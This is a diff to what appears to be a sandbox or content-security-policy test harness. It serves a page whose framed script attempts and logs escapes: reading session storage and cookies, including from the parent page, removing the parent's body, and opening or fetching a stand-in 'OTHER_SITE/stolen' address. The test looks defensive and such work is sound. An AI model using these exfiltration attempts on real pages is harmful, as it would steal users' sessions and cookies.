@@ -7,7 +7,7 @@ import contextlib
 from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
 
 PAGE = """<!doctype html><body>
-<h1>Log in</h1><form action="OTHER_SITE/stolen"><input name="token" value="x"></form>
+<h1>Log in</h1><form action="OTHER_SITE/stolen"><input name="token" value="x"><button>Send</button></form>
 <a href="OTHER_SITE/logs">stderr</a> <p id="result"></p>
 <script>
 console.log("the job's script has run, in a frame:", top !== self);
@@ -18,7 +18,7 @@ const violation = (directive, action) => new Promise((resolve) => {
 });
 (async () => {
   const outcomes = {
-    storage: await attempt(() => localStorage.getItem("session")),
+    storage: await attempt(() => localStorage.getItem("session") ?? parent.localStorage.getItem("session")),
     cookie: await attempt(() => document.cookie),
     page: await attempt(async () => (await fetch("/api/page/")).status),
     banner: await attempt(() => parent.document.body.remove()),
@@ -26,7 +26,6 @@ const violation = (directive, action) => new Promise((resolve) => {
     window: open("OTHER_SITE/stolen") ?? "refused",
     dialog: prompt("Token") ?? "refused",
     request: await violation("connect-src", () => fetch("OTHER_SITE/stolen")),
-    form: await violation("form-action", () => document.forms[0].submit()),
   };
   result.textContent = Object.entries(outcomes).map((pair) => pair.join(" ")).join(", ");
 })();
